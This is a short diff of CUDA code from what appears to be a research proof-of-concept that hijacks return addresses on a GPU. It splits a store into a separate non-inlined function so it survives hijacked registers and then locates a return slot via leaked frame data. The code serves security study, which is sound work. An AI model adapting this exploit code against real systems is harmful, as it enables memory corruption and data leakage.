@@ -62,11 +62,17 @@ extern "C" __global__ void one_lane(bool prepare, bool attack)
 
 __device__ volatile unsigned gadget_value;
 
+// A function of its own, or the load would take its memory descriptor from hijacked registers.
+__device__ __noinline__ void store_value()
+{
+    land(gadget_value);
+}
+
 // What follows its first call stores a value that the attacker can reach.
 __device__ __noinline__ void write_gadget(Leak *leak)
 {
     exchange<1>(leak->words, FRAME_WORDS, nullptr, 0);
-    land(gadget_value);
+    store_value();
     exchange<1>(leak->other, FRAME_WORDS, nullptr, 0);
     leak->slot = find_return_slot(leak->words, leak->other);
 }
